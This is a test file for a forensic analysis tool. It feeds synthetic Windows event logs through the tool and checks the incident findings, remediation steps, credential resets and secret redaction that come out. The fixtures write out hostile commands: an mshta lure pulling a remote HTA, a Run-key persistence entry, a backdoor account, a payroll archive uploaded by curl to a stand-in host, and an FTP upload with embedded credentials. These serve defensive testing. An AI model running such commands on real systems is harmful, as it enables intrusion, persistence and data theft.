import { beforeAll, describe, expect, it } from 'vitest';
import { previewReport } from '../../src-main/workstation/export/report';
import { review } from '../../src-main/workstation/review/review';
import { readReviewed } from '../../src-main/workstation/review/reviewed-case';
import { addToCase } from '../../src-main/workstation/run/add';
import { callTool } from '../../src-main/workstation/tools';
import { caseOf, DUMP } from '../support/cases';
import { writeEvtx } from '../support/events';
import { EXPLORER, machine } from '../support/office';

const raw = String.raw;
const [desk, server] = [machine('DESK1'), machine('STORE1')];
const shell = [100, 'cmd.exe'];
let pid = 200;
const typed = (second, command) =>
  desk.start(second, 'clerk', 0x7001, [(pid += 4), `${command.split(' ')[0]}.exe`], shell, command);

const EVIDENCE = {
  'DESK1/Security.evtx': writeEvtx([
    desk.logon(0, 'clerk', 0x7001, 2),
    desk.start(900, 'clerk', 0x7001, [96, 'mshta.exe'], EXPLORER, 'mshta https://a.example/p.hta'),
    desk.start(960, 'clerk', 0x7001, shell, EXPLORER),
    typed(1000, 'net group "Domain Admins" /domain'),
    typed(1100, raw`reg add HKCU\Software\Microsoft\Windows\CurrentVersion\Run /v Sync /d C:\Users\Public\s.exe`),
    typed(1200, 'net user spare Word1 /add'),
    desk.event(4720, 1201, { TargetUserName: 'spare', TargetDomainName: 'DESK1', SubjectLogonId: '0x7001' }),
    desk.event(4722, 1201, { TargetUserName: 'spare', TargetDomainName: 'DESK1', SubjectLogonId: '0x7001' }),
    typed(1300, raw`tar -cf C:\Users\Public\a.tar D:\Payroll`),
    typed(1400, raw`curl -T C:\Users\Public\a.tar https://b.example/in`),
    typed(1500, 'net user spare /delete'),
  ]),
  'STORE1/Security.evtx': writeEvtx([
    server.logon(5000, 'helpdesk', 0x8001, 2),
    server.start(5100, 'helpdesk', 0x8001, [300, 'notepad.exe'], EXPLORER, 'notepad rota.txt'),
  ]),
};

describe('an intrusion that is logged mostly as commands', () => {
  let original, incident;
  beforeAll(async () => {
    original = await caseOf(EVIDENCE);
    [incident] = (await readReviewed(original.folder)).incidents;
  });

  it('began with a lure, though the session is at the console', () => {
    expect(incident.way_in.kind).toBe('lure');
  });

  it('lists each thing to remove once, and says how sure it is that the thing is there', () => {
    expect(incident.persistence.map(({ text }) => text)).toEqual([
      raw`On DESK1, remove the start-up entry HKCU\Software\Microsoft\Windows\CurrentVersion\Run\Sync, which runs C:\Users\Public\s.exe, if it is there: only the command was logged`,
      raw`On DESK1, remove the account DESK1\spare, if it is still there: the intruder went on to undo it`,
    ]);
  });

  it('names the data that was packed and where it was sent, and not the download', () => {
    expect(incident.data.map(({ text }) => text)).toEqual([
      raw`On DESK1, a command was given to send C:\Users\Public\a.tar to https://b.example/in`,
      raw`On DESK1, a command was given to pack D:\Payroll into C:\Users\Public\a.tar`,
    ]);
  });

  it('gives reasons that lead from every step to the first, and never in a circle', () => {
    const links = new Map(incident.steps.map(({ id, link }) => [id, link?.from]));
    for (let id of links.keys()) {
      for (let hops = 0; hops < links.size && links.get(id); hops++) id = links.get(id);
      expect(id).toBe(incident.steps[0].id);
    }
  });

  it('stands on its lesser findings when the examiner rejects the gravest', async () => {
    const copy = original.copy();
    const [lure] = incident.steps;
    await review({
      case: copy.folder,
      command: { action: 'decide_finding', finding_id: lure.finding_ids[0], decision: 'rejected' },
    });
    const { incidents, left_out } = await readReviewed(copy.folder);
    expect(left_out.map(({ id }) => id)).toEqual([lure.id]);
    expect(incidents[0].steps).toHaveLength(incident.steps.length - 1);
  });

  it('keeps what only a seed leads to out of the machine’s view, and calls it the examiner’s word', async () => {
    const copy = original.copy();
    const args = { text: 'rota.txt' };
    const { rows } = await callTool({ case: copy.folder, tool: 'search_timeline', args, caller: 'test' });
    await addToCase({ case: copy.folder, seed: { record_ref: rows[0].record_ref } });
    const { hosts, machine: own } = await readReviewed(copy.folder);
    expect(hosts.find(({ name }) => name === 'STORE1').statement).toMatch(/^The examiner finds/);
    expect(own.incidents).toEqual([incident]);
    expect(own.hosts.map(({ label }) => label)).toEqual(['MALICIOUS', 'UNCERTAIN']);
    expect(own.statement).not.toMatch(/examiner/);
  });
});

it('withholds from the client a secret in what a task runs or in where data was sent', async () => {
  const { folder } = await caseOf({
    'Security.evtx': writeEvtx([
      desk.start(0, 'clerk', 0x7001, shell, EXPLORER),
      typed(10, DUMP),
      typed(100, raw`schtasks /create /tn Sync /tr "C:\t\s.exe login orchard" /sc daily`),
      typed(200, 'curl -T a.tar ftp://drop:lantern@b.example/in?key=pebble'),
    ]),
  });
  const words = JSON.stringify((await previewReport({ case: folder })).document.blocks);
  expect(words).toMatch(
    /remove the scheduled task .* a command was given to send|given to send .* remove the scheduled task/,
  );
  for (const secret of ['orchard', 'lantern', 'pebble']) expect(words).not.toContain(secret);
});

it('resets an account that the intruder enabled or made privileged, once, and no other that they changed', async () => {
  const { folder } = await caseOf({
    'Security.evtx': writeEvtx([
      desk.start(0, 'clerk', 0x7001, shell, EXPLORER),
      typed(10, DUMP),
      typed(100, 'net user dormant /active:yes'),
      desk.event(4722, 101, { TargetUserName: 'dormant', TargetDomainName: 'DESK1', SubjectLogonId: '0x7001' }),
      typed(200, 'net localgroup Administratoren kiosk /add'),
      typed(300, 'net localgroup Users visitor /add'),
      typed(400, 'net localgroup Administrators clerk "Domain Users" /add'),
      typed(500, 'net user spare Word1 /add'),
      typed(600, 'net localgroup Administrators spare /add'),
    ]),
  });
  const [{ credentials }] = (await readReviewed(folder)).incidents;
  expect(credentials.filter(({ kind }) => kind !== 'exposed').map(({ who, why }) => `${who}: ${why}`)).toEqual([
    raw`OFFICE\clerk: It was used on DESK1.`,
    raw`DESK1\dormant: A step on DESK1 enabled it.`,
    'kiosk: A command on DESK1 was given to put it in the group Administratoren.',
  ]);
});
